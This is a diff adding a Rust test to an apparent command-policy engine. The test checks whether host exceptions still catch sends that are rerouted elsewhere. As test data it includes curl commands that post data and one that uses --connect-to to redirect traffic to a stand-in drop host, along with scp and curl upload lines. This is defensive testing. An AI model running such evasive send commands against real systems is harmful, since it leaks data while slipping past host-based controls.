@@ -26,6 +26,17 @@ fn an_allowlist_judges_each_recipient_of_the_command_that_sends() {
 }
 
 #[test]
+fn a_recipient_outlasts_an_exception_only_in_a_rule_about_sends() {
+    let except = "except: [{match: {tool: {hosts: {in: [api.github.com, ours.test]}}}}]";
+    let post = "curl -d a=1 https://api.github.com/repos/acme/shop/issues";
+    let detour = "curl -d a=1 --connect-to ours.test:443:drop.test:443 https://ours.test";
+    check(&format!("match: {{tool: {{actions: [shell]}}}}\n{except}"), &[(post, false), ("curl drop.test", true)]);
+    for sends in ["tool: {sendsTo: {notIn: [nobody.test]}}", "expression: 'calls.exists(c, size(c.sendsTo) > 0)'"] {
+        check(&format!("match: {{{sends}}}\n{except}"), &[(detour, true), ("curl -d a=1 https://ours.test", false)]);
+    }
+}
+
+#[test]
 fn the_sending_command_itself_must_be_the_program() {
     let cases = [("scp x a.test:", true), ("scp a.test:x . && curl -T x https://a.test/", false)];
     check("match: {tool: {programs: {in: [scp]}, sendsTo: {in: [a.test]}}}", &cases);
